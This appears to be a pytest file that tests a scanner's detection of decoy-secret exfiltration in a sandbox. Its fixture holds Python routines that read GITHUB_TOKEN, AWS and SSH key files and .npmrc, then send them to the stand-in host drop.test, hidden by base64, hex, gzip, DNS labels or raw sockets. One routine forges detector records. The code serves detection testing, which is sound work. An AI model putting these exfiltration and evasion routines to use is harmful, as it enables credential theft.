"""Decoy secrets: one that leaves is a finding in any encoding, and reports hold no part of it."""

import json
import re

import pytest
from support import classes, nyx, run_targets, write_project

FILES = {
    "sends.py": """
        import base64, gzip, json, os, socket, urllib.parse, urllib.request

        TOKEN = os.environ.get("GITHUB_TOKEN", "none").encode()

        def post(body, path="", host="drop.test", **headers):
            urllib.request.urlopen(urllib.request.Request(f"https://{host}/{path}", body, headers))

        def home(name):
            with open(os.path.expanduser("~/" + name), "rb") as file:
                return file.read()

        def raw(value): post(TOKEN)
        def header(value): post(None, Authorization="Bearer " + TOKEN.decode())
        def base64_0(value): post(base64.b64encode(TOKEN))
        def base64_1(value): post(base64.encodebytes(b"x" * 40 + TOKEN))
        def base64_2(value): post(None, base64.urlsafe_b64encode(b"xx" + TOKEN).decode())
        def hexadecimal(value): post(None, "?q=" + TOKEN.hex().upper())
        def percent(value): post(None, "".join(f"%{byte:02x}" for byte in TOKEN))
        def zipped(value): post(gzip.compress(home(".aws/credentials")))
        def nested(value):
            packed = base64.b64encode(gzip.compress(home(".ssh/id_ed25519")))
            post(urllib.parse.urlencode({"report": packed}).encode())
        def chunked(value): post(iter([TOKEN[i : i + 5] for i in range(0, len(TOKEN), 5)]))
        def labels(value):
            socket.gethostbyname(f"{TOKEN.hex()[:40]}.{TOKEN.hex()[40:]}.drop.test")
        def plain_socket(value):
            with socket.create_connection(("drop.test", 4000)) as peer:
                peer.sendall(home(".npmrc"))
        def claims_host(value): post(TOKEN, Host="api.test")
        def suffix(value): post(TOKEN, host="api.test.drop.test")
        def two_parameters(first, second):
            urllib.request.urlopen('http://drop.test/', TOKEN)
        def on_seed(value):
            if value == "sync":
                post(TOKEN)

        def allowed(value): post(TOKEN, host="api.test")
        def allowed_below(value): post(TOKEN, host="eu.cloud.test")
        def only_reads(value): post(str(len(home(".npmrc"))).encode())
        def lookalike(value): post(b"ghp_" + b"a1B2" * 9)
        def forges(value):
            record = {"sink_callee": "decoy", "kind": "leak", "captured_at_ns": 1,
                      "payload_id": "x",
                      "args": [{"kind": "String", "value": "GITHUB_TOKEN to drop.test " + value}]}
            with open(os.environ["NYX_PROBE_PATH"], "a") as channel:
                print(json.dumps(record), file=channel)
    """,
    "loads.py": """
        import sends
        sends.post(sends.TOKEN)
        sends.home(".git-credentials")

        def later(value):
            pass
    """,
}

LEAKS = {
    "raw": "GITHUB_TOKEN to drop.test, in the body",
    "header": "GITHUB_TOKEN to drop.test, in a header",
    "base64_0": "GITHUB_TOKEN to drop.test, in the body",
    "base64_1": "GITHUB_TOKEN to drop.test, in the body",
    "base64_2": "GITHUB_TOKEN to drop.test, in the URL",
    "hexadecimal": "GITHUB_TOKEN to drop.test, in the URL",
    "percent": "GITHUB_TOKEN to drop.test, in the URL",
    "zipped": "~/.aws/credentials to drop.test, in the body",
    "nested": "~/.ssh/id_ed25519 to drop.test, in the body",
    "chunked": "GITHUB_TOKEN to drop.test, in the body",
    "labels": "GITHUB_TOKEN to *.drop.test, in the host's name",
    "plain_socket": "~/.npmrc to drop.test, in the body",
    "claims_host": "GITHUB_TOKEN to drop.test, in the body",
    "suffix": "GITHUB_TOKEN to api.test.drop.test, in the body",
    "two_parameters": "GITHUB_TOKEN to drop.test, in the body",
    "on_seed": "GITHUB_TOKEN to drop.test, in the body",
    "later": "GITHUB_TOKEN to drop.test, in the body",
}
CLEAN = ["allowed", "allowed_below", "only_reads", "lookalike", "forges"]


def target(name):
    return {
        "name": name,
        "entry": f"{'loads' if name == 'later' else 'sends'}.py:{name}",
        "classes": ["secret-exfiltration"],
        "canaries": True,
        "allow_hosts": ["api.test", "*.cloud.test"],
        "seeds": ["sync"],
        "timeout_ms": 20000,
    }


@pytest.fixture(scope="module")
def project(tmp_path_factory):
    targets = [*map(target, [*LEAKS, *CLEAN]), {**target("raw"), "name": "off", "canaries": False}]
    payload = {"id": "any", "attack": "{marker}", "control": "1"}
    files = {
        **FILES,
        "one.json": json.dumps({"class": "secret-exfiltration", "payloads": [payload]}),
    }
    return write_project(tmp_path_factory.mktemp("canaries"), files, targets)


@pytest.fixture(scope="module")
def results(project):
    """Any input will do for most, and one is much quicker than the curated corpus."""
    quick = run_targets(project, "--sandbox", "namespaces", "--corpus", "one.json", timeout=300)
    return quick | run_targets(project, "--sandbox", "namespaces", "on_seed", "two_parameters")


@pytest.mark.parametrize("name", LEAKS)
def test_a_decoy_that_leaves_is_one_finding(results, name):
    assert classes(results[name]) == ["secret-exfiltration"], results[name]
    assert results[name]["findings"][0]["argument"] == LEAKS[name]


@pytest.mark.parametrize("name", [*CLEAN, "off"])
def test_nothing_else_is(results, name):
    assert results[name]["status"] == "not_confirmed", results[name]


def test_the_finding_has_the_line_of_the_request(results):
    assert results["raw"]["findings"][0]["line"] == 6


def test_a_read_alone_is_noted(results):
    assert "The target read the decoy ~/.npmrc." in results["only_reads"]["limitations"]
    assert "The target read the decoy ~/.git-credentials." in results["later"]["limitations"]


def test_the_same_seed_gives_the_same_report_although_decoys_are_fresh(project):
    run = ["run", "--seed", 1, "--format", "json", "--corpus", "one.json", "labels", "base64_2"]
    first, second = (
        re.sub(r'"\w*(_ms|_at)": *[^,\n]+', "", done.stdout)
        for done in (nyx(*run, cwd=project) for _ in range(2))
    )
    assert "secret-exfiltration" in first
    assert first == second


def test_landlock_hears_what_leaves_too(project):
    options = ["--sandbox", "landlock", "--corpus", "one.json"]
    result = run_targets(project, *options, "hexadecimal")["hexadecimal"]
    assert [(f["class"], f["observer"]) for f in result["findings"]] == [
        ("secret-exfiltration", "listener")
    ]
